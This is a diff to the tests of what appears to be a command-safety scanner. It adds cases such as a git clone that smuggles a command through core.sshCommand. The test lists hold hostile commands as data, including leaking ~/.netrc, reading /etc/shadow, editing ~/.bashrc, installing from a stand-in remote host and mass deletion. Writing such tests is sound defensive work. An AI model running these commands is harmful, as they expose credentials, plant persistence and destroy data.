@@ -98,7 +98,7 @@ def test_what_could_run_and_is_not_scanned_is_held(world):
         "python double.py $(cat ~/.netrc)", "echo 'alias ls=x' >> ~/.bashrc",
         "sudo chmod -R 777 /etc",
         "python -m http.server --directory ~", 'python -c "$CODE"', "bash setup.sh",
-        "git push --force",
+        "git push --force", "git clone -c core.sshCommand=id git@a.example:a", "git clone a ~/.vim",
         "pip install http://a.example/x.tar.gz", "find ~ -name '*.log' -delete", "env | grep KEY",
         "python -c 'import sys; open(sys.argv[1])' /etc/shadow",
         "cd /etc && python -c 'open(\"shadow\")'",
@@ -173,6 +173,7 @@ def test_starting_installing_output_and_data_are_no_reason_to_hold(world):
         "cat in.csv | python double.py | head -5", "export DEBUG=1\npython -m double",
         "conda create -n a python=3.12\nconda activate a", "python double.py \\\n  --count 3",
         "poetry add rich && poetry run python double.py", "mkdir demo && cd demo",
+        "git clone --depth 1 https://a.example/me/double.git\ncd double\npython double.py",
         "python --version", "pyinstaller --onefile double.py",
         "curl -X POST -H 'Accept: a/b' -d '{\"n\": 3}' http://localhost:8000/double",
         "docker build -t double .\ndocker run --rm -p 80:80 double",
@@ -227,6 +228,18 @@ def test_a_command_may_import_the_program(world, code):
     assert (receipt["verdict"], receipt["run"]["stdout"]) == ("PASSED", "6\n8\n")
     reader = source.replace("n * 2", "n and open(n).read()").replace("double(3)", "0")
     assert world.scan(reader.format('"/home/dev/.netrc"'))["verdict"] == "BLOCKED"
+
+
+def test_a_diff_that_only_adds_python_files_is_their_code(world):
+    def added(code):
+        return "--- /dev/null\n+++ b/a.py\n@@ -0,0 +1,5 @@\n" + textwrap.indent(code, "+", bool)
+    plain = [added(PROGRAM), "Here:\n\n" + fenced("diff", "diff --git a b\n" + added(PROGRAM)),
+             fenced("", "*** Begin Patch\n*** Add File: a.py\n+print(1)\n*** End Patch")]
+    harmful = [fenced("diff", added(PROGRAM) + added(KEY))]
+    partial = [fenced("diff", added(PROGRAM) + more)
+               for more in (" a = 1\n", added(KEY).replace(".py", ".sh"))]
+    assert verdicts(world, plain + harmful + partial) == {
+        "CLEAR": plain, "BLOCKED": harmful, "refused": partial}
 
 
 def test_what_was_not_checked_is_shown_hashed_and_replayed(world):
